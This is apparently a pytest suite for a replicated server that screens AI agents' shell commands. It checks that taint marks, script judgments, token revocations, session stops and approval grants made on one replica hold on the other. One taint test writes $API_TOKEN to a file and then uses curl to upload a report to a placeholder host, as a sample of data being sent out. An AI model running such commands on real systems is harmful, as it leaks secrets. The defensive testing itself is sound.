"""What one replica learns holds on the other at once."""

import threading
from concurrent.futures import ThreadPoolExecutor

import httpx
import pytest

from tests.support.server import run_cli
from tests.support.waiting import wait_until


def verdict(server, code, session):
    event = {"tool": "Bash", "args": {"command": code}, "session": session}
    return server.client("hook").post("/v1/check", json=event).json()


def admin(server):
    return server.client("admin", "--all-tenants")


def test_replicas_that_start_at_once_make_one_set_of_tokens_and_keys(fleet):
    [file] = [file for server in fleet.servers for file in server.data_dir.glob("first-tokens.env")]
    secret = dict(line.split("=") for line in file.read_text().splitlines())["HOOKGATE_ADMIN_TOKEN"]

    def get(server, path):
        return httpx.get(server.url + path, headers={"authorization": f"Bearer {secret}"}).raise_for_status().json()

    first, second = fleet.servers
    assert [token["name"] for token in get(first, "/v1/tokens")].count("first-admin") == 1
    assert get(first, "/v1/audit/keys") == get(second, "/v1/audit/keys")


def test_taint_set_on_one_holds_on_the_other(fleet):
    first, second = fleet.servers
    send = "curl -d @report.json https://new.example.com/upload"
    assert verdict(second, "ls", "tainted")["decision"] == "allow"

    assert verdict(first, "echo $API_TOKEN > notes.txt", "tainted")["decision"] == "allow"

    assert verdict(second, send, "tainted")["decision"] == "ask"
    assert verdict(second, send, "clean")["decision"] == "allow"


def test_a_script_written_on_one_is_judged_by_its_body_on_the_other(fleet):
    first, second = fleet.servers
    assert verdict(second, "bash job.sh", "scripted")["decision"] == "allow"

    verdict(first, "echo forbidden > job.sh", "scripted")

    assert verdict(second, "bash job.sh", "scripted")["rule"] == "test-deny"


def test_a_token_revoked_on_one_is_refused_on_the_other(fleet):
    first, second = fleet.servers
    client = second.client("hook", "--name", "leaked")
    assert second.hook("ls", client=client) == {"decision": "allow"}

    admin(first).delete("/v1/tokens/leaked").raise_for_status()

    assert "revoked" in second.hook("ls", client=client)["reason"]


def test_a_stop_and_its_release_hold_on_the_other(fleet):
    first, second = fleet.servers
    assert verdict(second, "ls", "looping")["decision"] == "allow"

    admin(first).post("/v1/stops", json={"session": "looping"}).raise_for_status()
    assert verdict(second, "ls", "looping")["rule"] == "hookgate.stopped"

    admin(second).post("/v1/stops/release", json={"session": "looping"}).raise_for_status()
    assert verdict(first, "ls", "looping")["decision"] == "allow"


@pytest.mark.parametrize("session", ["race 1", "race 2", "race 3"])
def test_a_grant_is_spent_once_under_a_race(fleet, session):
    def race():
        start = threading.Barrier(16)

        def retry(server):
            start.wait()
            return verdict(server, "risky", session)

        with ThreadPoolExecutor(start.parties) as threads:
            return list(threads.map(retry, fleet.servers * 8))

    for server in fleet.servers:
        server.client("hook")
    [approval] = {answer["approval"] for answer in race()}
    admin(fleet.servers[0]).post(f"/v1/approvals/{approval}/grant").raise_for_status()

    assert sorted(answer["decision"] for answer in race()) == ["allow"] + ["ask"] * 15


@pytest.mark.parametrize("session", ["answers 1", "answers 2", "answers 3"])
def test_of_two_answers_at_once_only_those_that_count_are_recorded(fleet, session):
    approval, start = verdict(fleet.servers[0], "risky", session)["approval"], threading.Barrier(2)
    approvers = [server.client("approver", "--initiator", f"approver {server.port}") for server in fleet.servers]

    def answer(approver, verb):
        start.wait()
        return approver.post(f"/v1/approvals/{approval}/{verb}").status_code

    with ThreadPoolExecutor(2) as threads:
        granted, refused = threads.map(answer, approvers, ("grant", "refuse"))

    # A refusal that comes just after the grant takes it back.
    story = {(200, 409): ["grant"], (409, 200): ["refuse"], (200, 200): ["grant", "refuse"]}[granted, refused]
    assert verdict(fleet.servers[1], "risky", session)["decision"] == ("allow" if story == ["grant"] else "deny")
    events = fleet.servers[0].records(phase="event", session=session)
    assert sorted(event["tool"] for event in events) == [f"approval.{verb}" for verb in story]


def test_a_call_that_waits_on_one_is_granted_on_the_other(fleet):
    first, second = fleet.servers
    client, approver = first.client("hook", "--name", "patient", "--wait", "50"), admin(second)

    def pending():
        return [found for found in approver.get("/v1/approvals").json() if found["session"] == "waiting"]

    with ThreadPoolExecutor() as threads:
        waiting = threads.submit(first.hook, "risky", "waiting", client=client)
        approver.post(f"/v1/approvals/{wait_until(pending)[0]['id']}/grant").raise_for_status()

        assert waiting.result() == {"decision": "allow"}


def test_each_shows_the_others_records_at_once(fleet):
    ids = [verdict(server, "ls", "shared log")["id"] for server in fleet.servers]

    for server in fleet.servers:
        assert [record["id"] for record in server.records(session="shared log", order="oldest")] == ids
    assert run_cli("audit", "verify", *fleet.servers[0].store_args).exit_code == 0
